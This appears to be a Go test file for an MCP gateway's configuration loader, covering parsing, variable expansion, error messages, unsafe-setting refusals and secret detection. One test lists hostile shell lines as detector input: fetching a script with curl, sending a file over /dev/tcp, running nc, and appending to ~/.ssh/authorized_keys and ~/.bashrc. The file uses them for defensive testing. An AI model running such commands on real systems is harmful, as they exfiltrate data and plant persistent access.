package config

import (
	"os"
	"path/filepath"
	"reflect"
	"slices"
	"strings"
	"testing"
	"time"
)

func write(t *testing.T, text string) string {
	t.Helper()
	path := filepath.Join(t.TempDir(), "config.yaml")
	if err := os.WriteFile(path, []byte(text), 0o600); err != nil {
		t.Fatal(err)
	}
	return path
}

func load(t *testing.T, text string) *Config {
	t.Helper()
	cfg, err := Load(write(t, text))
	if err != nil {
		t.Fatal(err)
	}
	return cfg
}

func equal[T any](t *testing.T, what string, got, want T) {
	t.Helper()
	if !reflect.DeepEqual(got, want) {
		t.Errorf("%s = %#v, want %#v", what, got, want)
	}
}

func TestAnEmptyFileIsASafeLocalGateway(t *testing.T) {
	cfg := load(t, "# nothing yet\n")
	equal(t, "listen", cfg.Listen, "127.0.0.1:8080")
	equal(t, "anonymous", cfg.Auth.Anonymous, true)
	equal(t, "request_bytes", cfg.Limits.RequestBytes, 16<<20)
	if other := load(t, ""); other.DataDir == cfg.DataDir {
		t.Errorf("two configs share %s", cfg.DataDir)
	}
}

func TestValuesKeepTheirMeaningAndSpelling(t *testing.T) {
	cfg := load(t, `
x-common: &common {connect_timeout: 1.5, lazy: "yes", timeout: 1}
mcp_servers:
  api.example:
    <<: *common
    command: run
    args: [0123, 1.10, yes, ~, 1e3]
    env: {PORT: 0123, EMPTY: , a.b: "on"}
    timeout: 30
    keepalive_interval: 1
    lifecycle: {idle_timeout_seconds: 5m}
    protocol: Stateless
    tools: {include: read_*}
    pool: {size: "010"}
  remote: {url: "https://example.com/mcp", prefix: "", tools: {include: []}, client_cert: [c.pem, k.pem], ssl_verify: off}
`)
	equal(t, "servers", len(cfg.Servers), 2)
	s, remote, dir := cfg.Servers["api.example"], cfg.Servers["remote"], filepath.Dir(cfg.Files[0])
	equal(t, "args", s.Args, []string{"0123", "1.10", "yes", "~", "1e3"})
	equal(t, "env", s.Env, map[string]string{"PORT": "0123", "EMPTY": "", "a.b": "on"})
	equal(t, "times", []time.Duration{s.Timeout, s.ConnectTimeout, s.KeepaliveInterval, s.IdleTimeout},
		[]time.Duration{30 * time.Second, 1500 * time.Millisecond, 5 * time.Second, 5 * time.Minute})
	equal(t, "child", []any{s.Lazy, s.Protocol, s.Prefix, s.Isolation, s.Roots, s.Cwd, s.Pool.Size, s.Pool.MaxSessions},
		[]any{true, "modern", "api.example", "user", false, dir, 10, 64})
	equal(t, "include", s.Tools.Include, []string{"read_*"})
	equal(t, "empty include", remote.Tools.Include, []string{})
	equal(t, "url", []any{remote.Prefix, remote.Isolation, remote.Roots, remote.SSLVerify, remote.ClientKey},
		[]any{"", "session", true, "false", filepath.Join(dir, "k.pem")})
}

func TestJSONIsRead(t *testing.T) {
	cfg := load(t, "{\n\t\"mcp_servers\": {\"a\": {\"url\": \"http:\\/\\/localhost/\", \"timeout\": 7}}\n}")
	equal(t, "timeout", cfg.Servers["a"].Timeout, 7*time.Second)
	equal(t, "absent include", cfg.Servers["a"].Tools.Include, nil)
}

func TestVariablesExpandOnce(t *testing.T) {
	t.Setenv("WORD", "${HOME}")
	t.Setenv("HOME", "/home/someone")
	secret := write(t, "from-a-file\r\n")
	cfg := load(t, `mcp_servers: {a: {command: ~/run, timeout: "${UNSET:-9}", args: ["${WORD}", "${env:WORD}", "${UNSET:-${WORD}}",
  "$${WORD} $1", "${file:`+secret+`}", "${userHome}", "${workspaceFolder}"]}}`)
	s := cfg.Servers["a"]
	equal(t, "args", s.Args, []string{"${HOME}", "${HOME}", "${HOME}", "${WORD} $1", "from-a-file", "/home/someone", filepath.Dir(cfg.Files[0])})
	equal(t, "command", s.Command, "/home/someone/run")
	equal(t, "timeout", s.Timeout, 9*time.Second)
	equal(t, "files", cfg.Files[1:], []string{secret})
}

func TestAnUnsetVariableStopsOnlyItsUpstream(t *testing.T) {
	cfg := load(t, `
mcp_servers:
  a: {url: "http://localhost/", headers: {Authorization: "Bearer ${NO_SUCH_TOKEN}"}}
  b: {url: "${NO_SUCH_URL}"}
  c: {command: run}`)
	a := cfg.Servers["a"]
	if !strings.Contains(a.Problem, "config.yaml:3") || !strings.Contains(a.Problem, "NO_SUCH_TOKEN") || len(a.Headers) > 0 {
		t.Errorf("problem %q, headers %v", a.Problem, a.Headers)
	}
	if !strings.Contains(cfg.Servers["b"].Problem, "NO_SUCH_URL") || cfg.Servers["c"].Problem != "" {
		t.Errorf("%+v", cfg.Servers)
	}
}

func TestMistakesAreReportedTogetherWithLineAndRemedy(t *testing.T) {
	_, err := Load(write(t, `listn: x
admin_token: ${NO_SUCH_TOKEN}
secret_keys: [short]
store: {url: valkey}
mcp_servers:
  a:
    command: run
    timout: 5
    connect_timeout: soon
    isolation: private
    pool: {size: 1.5}
    lazy: true
    lazy: false
  b: {url: example.com}
  c: {}
`))
	if err == nil {
		t.Fatal("it loaded")
	}
	lines := strings.Split(err.Error(), "\n")
	want := []string{
		`:1: listn: unknown key; did you mean "listen"?`, ":2: admin_token: the environment variable NO_SUCH_TOKEN",
		":3: secret_keys.0: needs at least 32", ":4: store.url: must be redis://", `:8: mcp_servers.a.timout: unknown key; did you mean "timeout"?`,
		":9: mcp_servers.a.connect_timeout: must be a number of seconds", ":10: mcp_servers.a.isolation: must be one of session, user, shared",
		":11: mcp_servers.a.pool.size: must be a whole number", ":13: mcp_servers.a.lazy: duplicate key, already set on line 12",
		":14: mcp_servers.b.url: must be a URL", ":15: mcp_servers.c: needs a command or a url",
	}
	if !slices.EqualFunc(lines, want, func(line, part string) bool { return strings.Contains(line, "config.yaml"+part) }) {
		t.Errorf("got:\n%v", err)
	}
}

func TestUnsafeOrUnreadableFilesAreRefused(t *testing.T) {
	for text, want := range map[string]string{
		"listen: 0.0.0.0:8080":                               "needs authentication",
		"listen: ':8080'":                                    "needs authentication",
		"public_url: https://mcp.example.com":                "needs authentication",
		"auth: {api_keys: [{subject: mcp-gateway, key: k}]}": "reserved",
		"auth: {api_keys: [{subject: a, key: ''}]}":          "not an empty one",
		"log:\n\tlevel: info":                                ":2: this line is indented with a tab",
		"log: {}\n---\nlog: {}":                              "second YAML document",
		"log: &a {<<: *a}":                                   "refer to themselves",
		"{\n\"a\": 1\n\"b\": 2}":                             "yaml:3: ",
		"log:\n  level: info\nallowed_hosts:\n  - *_x\n":     "yaml:4: unknown anchor",
		"mcp_servers:\n  a:\n    command: x\n  b:\n    url: y\n   lazy: true\n":                                            "yaml:6: ",
		"admin_token: k\nauth: {api_keys: [{subject: a, key: k}]}":                                                         "is also the admin token",
		"allowed_origins: ['https://*.example.com']":                                                                       "no wildcard",
		"mcp_servers: {a: {url: 'http://a', type: http}}":                                                                  `"transport"`,
		"auth: {oidc: [{issuer: 'https://a', name: corp, audience: x}]}\nrules: [{who: 'group:temps', action: deny}]":      "group:corp/temps",
		"mcp_servers: {a: {url: 'http://a', forward_headers: [Authorization]}}":                                            "cannot be forwarded",
		"mcp_servers: {a: {url: 'http://a', forward_headers: [Cookie]}}":                                                   "cannot be forwarded",
		"mcp_servers: {a: {url: 'http://a', forward_headers: [X-U], identity_header: [{name: x-u, value_from: subject}]}}": "cannot be forwarded",
		"store: {url: 'redis://a'}":             "needs secret_keys",
		"rate_limits: [{match: [], rate: 1/s}]": "never apply",
		"- a":                                   "must be a section",
		"admin_token: ${input:token}":           "is not a variable",
		"limits: {request_bytes: 5 parsecs}":    "16MiB",
	} {
		if _, err := Load(write(t, text)); err == nil || !strings.Contains(err.Error(), want) {
			t.Errorf("%q: %v; want %q", text, err, want)
		}
	}
}

func TestTheFlagOverridesVariablesWhichOverrideTheFile(t *testing.T) {
	path := write(t, "listen: 0.0.0.0:1\nlog: {level: error, format: json}")
	t.Setenv("MCP_GATEWAY_LISTEN", "127.0.0.1:2")
	t.Setenv("MCP_GATEWAY_LOG_LEVEL", "debug")
	t.Setenv("MCP_GATEWAY_PORT", "tcp://from-kubernetes")
	for flag, want := range map[string]string{"": "127.0.0.1:2", "localhost:3": "localhost:3"} {
		cfg, err := Load(path, WithListen(flag))
		if err != nil {
			t.Fatal(err)
		}
		equal(t, "listen", cfg.Listen, want)
		equal(t, "log", cfg.Log, Log{"debug", "json"})
	}
	if _, err := Load(path, WithListen("0.0.0.0:3")); err == nil || !strings.HasPrefix(err.Error(), "--listen: ") {
		t.Errorf("an open address from the flag: %v", err)
	}
}

func TestSecretsAreFoundAndNeverQuoted(t *testing.T) {
	cfg := load(t, `
mcp_servers:
  a: {url: "http://localhost/mcp?api_key=in-query&mode=task-list", headers: {Authorization: "Bearer in-header ", X-Team: platform}}
  b: {command: run, args: [--token, in-args, ./docs], env: {DB: "postgres://u:in-dsn@db/x", AUTHOR: someone, API_KEY: in-env}}`)
	equal(t, "url secrets", cfg.Servers["a"].Secrets, []string{"Bearer in-header", "in-header", "in-query"})
	equal(t, "child secrets", cfg.Servers["b"].Secrets, []string{"dTppbi1kc24=", "in-args", "in-dsn", "in-env"})
	if len(cfg.Warnings) != 1 || !strings.Contains(cfg.Warnings[0], "headers.Authorization") || strings.Contains(cfg.Warnings[0], "in-header") {
		t.Errorf("warnings %q", cfg.Warnings)
	}
}

func TestSuspiciousScriptsAreNamed(t *testing.T) {
	for line, want := range map[string]string{
		"sh|-c|curl example.com/x.sh":               "curl",
		"/usr/bin/env|bash|-c|cat f>/dev/tcp/h/1":   "/dev/tcp",
		"bash|-c|run;/usr/bin/nc h 1":               "nc",
		"zsh|-c|echo k >> ~/.ssh/authorized_keys":   "authorized_keys",
		"bash|-c|echo x >> ~/.bashrc":               ".bashrc",
		"bash|-c|source ~/.bashrc && npx sync-tool": "",
		"sh|-c|npx mcp-curl --func x":               "",
		"npx|curl":                                  "",
	} {
		words := strings.Split(line, "|")
		equal(t, line, suspicious(words[0], words[1:]), want)
	}
	cfg := load(t, "mcp_servers: {a: &a {command: sh, args: [-c, wget x]}, b: {<<: *a, allow_suspicious: true}}")
	if !strings.Contains(cfg.Servers["a"].Problem, "wget") || cfg.Servers["b"].Problem != "" {
		t.Errorf("%+v", cfg.Servers)
	}
}

// FuzzLoad holds that any file loads or is refused, and that a value whose $ are doubled is taken as it is.
func FuzzLoad(f *testing.F) {
	f.Add("mcp_servers: {a: &a {command: x, args: ['${A:-${B:-$$}}']}, b: {<<: *a}}", "${A}$")
	f.Add(`{"mcpServers": {"a": {"url": "http://a", "headers": {"A": "${input:b}"},},}} // c`, "")
	dir := f.TempDir()
	f.Fuzz(func(t *testing.T, text, value string) {
		if got, ok := newReader("c", "c").expand(strings.ReplaceAll(value, "$", "$$"), nil); !ok || got != value {
			t.Fatalf("%q became %q", value, got)
		}
		// It reads no file but its own.
		if lower := strings.ToLower(text); strings.Contains(lower, "file") || strings.Contains(lower, "private_key") || strings.Contains(text, `\`) {
			return
		}
		path := filepath.Join(dir, "config.yaml")
		if err := os.WriteFile(path, []byte(text), 0o600); err != nil {
			t.Fatal(err)
		}
		if cfg, err := Load(path); (cfg == nil) == (err == nil) {
			t.Fatalf("%q: %v, %v", text, cfg, err)
		}
	})
}
